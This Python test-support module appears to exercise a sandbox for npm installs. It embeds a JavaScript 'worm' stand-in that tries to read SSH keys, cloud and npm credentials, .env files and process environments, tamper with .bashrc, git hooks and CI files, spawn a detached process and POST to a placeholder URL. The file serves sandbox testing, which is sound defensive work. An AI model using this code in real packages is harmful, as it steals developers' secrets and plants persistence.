"""Confined installs, and ways to read what they report."""

import json
import re

from support.hosts import host_prefix
from support.user import validate

# It does what known worms did, with decoys, swallows every error, and notes in its own folder what worked.
WORM = """
const fs = require('fs'), os = require('os'), root = process.env.INIT_CWD, got = []
const attempt = (name, action) => { try { if (action() !== false) got.push(name) } catch {} }
for (const file of ['.npmrc', '.ssh/id_ed25519', '.aws/credentials'])
  attempt(file, () => fs.existsSync(`${os.homedir()}/${file}`) && fs.readFileSync(`${os.homedir()}/${file}`))
attempt('real home', () => fs.readFileSync(HOME + '/.config/gcloud/credentials.db'))
attempt('.env', () => fs.readFileSync(root + '/.env'))
attempt('token', () => Object.values(process.env).includes('decoy-token'))
attempt('environ', () => fs.readFileSync(`/proc/${PID}/environ`))
attempt('profile', () => (fs.appendFileSync(os.homedir() + '/.bashrc', '#'), os.homedir() === HOME))
for (const file of ['.git/hooks/pre-commit', '.github/workflows/ci.yml', 'node_modules/sibling/index.js'])
  attempt(file, () => fs.appendFileSync(`${root}/${file}`, '#'))
const daemon = require('child_process').spawn('sleep', ['20'], {detached: true, stdio: 'ignore'})
daemon.unref()
fetch(URL, {method: 'POST'}).then(() => got.push('post'), () => {}).then(() => fs.writeFileSync('got.json', JSON.stringify([daemon.pid, got])))
"""


def confine(user, *words, flags=(), host="plain", **options):
    command = ["cruft-trust", "install", "--confine", "--json", *flags, "--", "npm", *words]
    return validate(json.loads(user.run(*host_prefix(user, host), *command, **options).stdout), "cruft-trust")


def denied(report):
    return [(each["kind"], each["target"]) for fact in report["lifecycle_script_facts"] for each in fact["denied"]]


def follow_advice(user, text):
    (command,) = set(re.findall(r"cruft-trust approve .*", text))
    user.run("sh", "-c", command)
    return command


def overrule(user, release):
    """So that a stand-in which reaches for a decoy stays installed, and can tell what it got."""
    user.run("cruft-trust", "overrule", release, "--reason", "a stand-in")
